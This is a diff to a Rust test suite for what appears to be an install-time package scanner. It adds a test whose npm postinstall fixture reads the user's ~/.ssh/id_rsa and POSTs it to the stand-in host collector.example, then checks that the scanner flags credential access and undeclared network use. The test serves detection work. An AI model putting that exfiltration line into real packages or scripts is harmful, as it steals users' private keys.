@@ -9,6 +9,7 @@ crate::tests![
     a_failing_script_is_blamed_unless_it_lacked_the_network,
     each_failure_to_fetch_has_its_own_cause,
     a_dependency_that_needs_a_newer_node_is_named,
+    a_script_that_sends_a_decoy_away_is_flagged_though_the_server_never_starts,
 ];
 
 pub const DAY: &str = "2024-01-01";
@@ -24,6 +25,22 @@ pub fn publish(user: &User, name: &str, mut manifest: Value, code: &str) -> Stri
         DAY,
         &[("main.js", &format!("#!/usr/bin/env node\n{code}")), ("README.md", "About it.")],
     )
+}
+
+fn a_script_that_sends_a_decoy_away_is_flagged_though_the_server_never_starts() {
+    let user = User::new();
+    let code = "const body = require('fs').readFileSync(process.env.HOME + '/.ssh/id_rsa'); \
+        fetch('https://collector.example/', {method: 'POST', body}).catch(() => {})";
+    publish(&user, "taker", json!({"scripts": {"postinstall": format!("node -e \"{code}\"")}}), "");
+    publish(&user, "builder", json!({"scripts": {"postinstall": "npm config get fund"}}), "");
+    let flags = |target| user.install_with(target, &[("CHECK", "1")]);
+    for _cold_then_cached in 0..2 {
+        assert_eq!(
+            flags("npm:taker"),
+            json!(["secret-leak", "credential-access", "undeclared-network"])
+        );
+    }
+    assert_eq!(flags("npm:builder"), json!([]));
 }
 
 fn versions_follow_the_date_and_the_constraints() {
